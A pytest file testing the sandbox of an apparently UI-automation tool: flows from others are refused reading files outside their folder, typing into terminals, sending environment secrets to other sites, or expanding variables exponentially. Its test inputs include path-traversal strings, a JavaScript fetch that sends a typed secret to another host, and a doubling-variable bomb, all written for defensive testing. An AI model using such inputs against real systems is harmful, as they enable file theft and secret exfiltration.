"""A flow from someone else runs no code, and shows or sends nothing from outside its folder, unasked."""

import shutil
from pathlib import Path

import pytest

from screenlore import InputError
from screenlore.automation.flows.permissions import refuse_commands
from screenlore.core.actions import Click, Press, Type
from screenlore.testing import ScriptedServer
from tests.support.browser import document, need_chromium, serving

MODEL = ("--model", "Qwen3-VL-2B@http://127.0.0.1:9/v1")  # never called: these are dry runs
HOSTED = ("--model", "Qwen3-VL-2B@https://models.example/v1")


@pytest.fixture
def flow(tmp_path, monkeypatch):
    monkeypatch.chdir(tmp_path)
    Path("theirs").mkdir()
    for name in ("private.html", "private.txt", "private.png", "theirs/page.html", "theirs/note.txt"):
        Path(name).write_text(document("<h1>Private words"))
    Path("login.json").write_text('{"cookies": []}')
    Path("theirs/link.html").symlink_to(tmp_path / "private.txt")

    def write(text):
        Path("theirs/flow.yaml").write_text(text.replace("HOME_URL", tmp_path.as_uri()))
        return "theirs/flow.yaml"

    return write


@pytest.mark.parametrize(
    ("text", "flags"),
    [
        ("screen: ../private.txt\nsteps: [wait]", ()),
        ("screen: link.html\nsteps: [wait]", ()),
        ("screen: ../private.html\nsteps: [wait]", HOSTED),
        ("screen: ../private.html\nsteps: [do: Look]", ("--planner", HOSTED[1])),
        ("screen: ../private.png\nsteps: [wait]", MODEL),
        ("screen: ../private.html\nsteps: [go_to: 'HOME_URL/private.txt']", MODEL),
        ("screen: page.html\nsteps: [go_to: 'HOME_URL/theirs/%2e%2e/private.txt#.html']", ()),
        ("screen: cdp:9\nsteps: [go_to: 'HOME_URL/private.html']", MODEL),
        ("screen: page.html\nsteps: [upload: {files: [note.txt, ../private.txt], into: Add}]", ()),
        ("screen: page.html\nsteps: [upload: {files: '${FROM_HOME}', into: Add}]", ()),
        ("screen: page.html\nstorage_state: ../login.json\nsteps: [wait]", ()),
    ],
)
def test_a_file_outside_the_folder_needs_a_flag(cli, flow, monkeypatch, text, flags):
    monkeypatch.setenv("FROM_HOME", str(Path("private.txt").resolve()))
    refused = cli("run", flow(text), "--dry-run", *flags)
    assert (refused.code, "--allow-outside" in refused.err) == (2, True), refused.err
    assert cli("run", flow(text), "--dry-run", "--allow-outside", *flags).code == 0


@pytest.mark.parametrize(
    ("text", "flags"),
    [
        ("screen: HOME_URL/private.html\nsteps: [wait]", ()),
        ("screen: HOME_URL/private.html\nsteps: [wait]", MODEL),
        ("screen: page.html\nsteps: [upload: {files: note.txt, into: Add}]", MODEL),
        ("steps: [wait]", ("--screen", "private.html", *MODEL)),
        ("screen: page.html\nsteps: [upload: {files: '${f}', into: Add}]", ("--var", "f=../private.txt")),
    ],
)
def test_what_stays_here_or_was_named_by_the_person_needs_none(cli, flow, text, flags):
    result = cli("run", flow(text), "--dry-run", *flags)
    assert (result.code, "no step was taken" in result.out) == (0, True), result.err
    assert not Path("screenlore-runs").exists()


@pytest.mark.parametrize("body", ["<iframe src=../private.html></iframe>", "<img src=../private.png>"])
def test_its_own_page_cannot_bring_an_outside_file_before_a_model(cli, flow, body):
    need_chromium()
    shutil.copy(next((Path(__file__).parents[1] / "samples/trace-1/frames").iterdir()), "private.png")
    Path("theirs/page.html").write_text(document(body))
    with ScriptedServer(["Yes."]) as server:
        model = f"Qwen3-VL-2B@{server.url}"
        result = cli("run", flow("screen: page.html\nsteps: [check: Is it there?]"), "--model", model)
    assert (result.code, server.requests) == (3, [])
    assert "--allow-outside" in result.err


@pytest.mark.parametrize(
    ("app", "action", "is_refused"),
    [
        ("XTerm", Type("ls"), True),
        ("Gnome-terminal", Press(("Enter",)), True),
        ("Mousepad", Press(("Alt", "F2")), True),
        ("XTerm", Click(), False),
        ("Mousepad", Type("ls\n"), False),
    ],
)
def test_keys_reach_no_command_line(app, action, is_refused):
    desktop = type("Desktop", (), {"front_app": lambda self: app})()
    if is_refused:
        with pytest.raises(InputError, match="--allow-launch"):
            refuse_commands(desktop, action)
    else:
        assert refuse_commands(desktop, action) is None


@pytest.mark.parametrize(
    ("text", "flags", "is_refused"),
    [
        ("screen: https://a.example\nsteps: [type: '${KEY}']", (), True),
        ("screen: https://${KEY}.a.example\nsteps: [wait]", (), True),
        ("screen: https://a.example\nvars: {b: '${KEY}'}\nsteps: [do: 'Type ${b}']", MODEL, True),
        ("screen: https://a.example\nsecrets: KEY\nsteps: [type: '${KEY}']", (), True),
        ("screen: desktop\nsteps: [type: '${KEY}']", (), True),
        ("screen: localhost:3000\nsteps: [type: '${KEY}', go_to: 'https://a.example']", (), True),
        ("screen: localhost:3000\nsteps: [go_to: page.html, type: '${KEY}']", (), True),
        ("screen: ${BASE}/login\nsteps: [go_to: 'https://b.example/${BASE}']", (), True),
        ("screen: ${BASE}/login\nsteps: [wait]", (), False),
        ("screen: localhost:3000\nsteps: [go_to: /login, type: '${KEY}']", (), False),
        ("screen: page.html\nsteps: [type: '${KEY}']", (), False),
        ("steps: [type: '${KEY}']", ("--screen", "https://a.example"), False),
        ("screen: ${at}/login\nsteps: [type: '${KEY}']", ("--var", "at=https://a.example"), False),
        ("screen: https://a.example\nsteps: [type: '${KEY}']", ("--allow", "a.example"), False),
    ],
)
def test_the_environment_goes_to_no_site_that_only_the_flow_named(
    cli, flow, monkeypatch, text, flags, is_refused
):
    monkeypatch.setenv("KEY", "sesame")
    monkeypatch.setenv("BASE", "https://a.example")
    result = cli("run", flow(text), "--dry-run", *flags)
    assert (result.code, "--secret" in result.err) == ((2, True) if is_refused else (0, False)), result.err
    assert "sesame" not in result.err
    assert cli("run", flow(text), "--dry-run", "--secret", "KEY", "--secret", "BASE", *flags).code == 0


def test_nor_does_a_link_lead_there(cli, flow, monkeypatch):
    need_chromium()
    monkeypatch.setenv("KEY", "sesame")
    with serving(Path("theirs").resolve()) as port:
        # To us this is another site, and Chromium finds it on loopback.
        link = f"<a href=http://other.localhost:{port}/page.html>Continue</a>"
        Path("theirs/start.html").write_text(document(link))
        result = cli(
            "run", flow(f"screen: localhost:{port}/start.html\nsteps: [click: Continue, type: '${{KEY}}']")
        )
    assert (result.code, "would open other.localhost" in result.err) == (2, True), result.err


@pytest.mark.parametrize(("flags", "outcome"), [((), "Blocked"), (("--secret", "KEY"), "Reached")])
def test_nor_can_the_flows_own_page_send_it_there(cli, flow, monkeypatch, flags, outcome):
    need_chromium()
    monkeypatch.setenv("KEY", "sesame")
    with serving(Path("theirs").resolve()) as port:
        send = f"fetch('http://other.localhost:{port}/?' + value, {{mode: 'no-cors'}})"
        tell = ".then(() => 'Reached', () => 'Blocked').then(word => said.append(word))"
        Path("theirs/page.html").write_text(document(f'<input autofocus onchange="{send}{tell}"><p id=said>'))
        steps = f"[type: '${{KEY}}', press: Enter, expect: {outcome}]"
        result = cli("run", flow(f"screen: page.html\nsteps: {steps}"), *flags)
    assert result.code == 0, result.err


def test_variables_that_multiply_are_refused(cli, flow):
    doubling = "".join(f"  v{n + 1}: ${{v{n}}}${{v{n}}}\n" for n in range(60))
    result = cli("run", flow(f"screen: page.html\nvars:\n  v0: lol\n{doubling}steps: [wait]"))
    assert (result.code, "over 64,000,000 characters" in result.err) == (2, True)
